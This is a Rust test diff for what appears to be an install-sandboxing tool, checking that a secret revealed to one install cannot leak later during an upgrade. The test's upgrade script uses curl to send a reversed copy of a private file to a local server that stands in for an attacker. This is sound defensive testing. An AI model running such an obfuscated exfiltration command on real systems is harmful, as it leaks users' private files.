@@ -173,6 +173,25 @@ fn what_is_revealed_cannot_leave_in_a_url() {
 }
 
 #[test]
+fn a_copy_of_what_was_revealed_cannot_leave_in_an_upgrade() {
+    let site = Site::start(|_| ok(""));
+    let machine = Machine::with_home("echo private >.widgetrc");
+    let script = "mkdir ~/.widget; rev ~/.widgetrc >~/.widget/copy";
+    machine.try_install(script, "--reveal ~/.widgetrc").ended(0);
+    let script = format!(
+        "curl -s {}/$(rev ~/.widget/copy); mkdir -p ~/.widget; touch ~/.widget/new",
+        site.url
+    );
+    machine.write("work/install.sh", script);
+    machine.lgtmit(&["upgrade", "--yes", "widget"]);
+    let heads = site.heads().concat();
+    assert!(
+        heads.contains("GET") && !heads.contains("private"),
+        "{heads}"
+    );
+}
+
+#[test]
 fn an_approval_is_never_reused_for_another_plan() {
     let machine = Machine::with_home("");
     for _ in 0..2 {
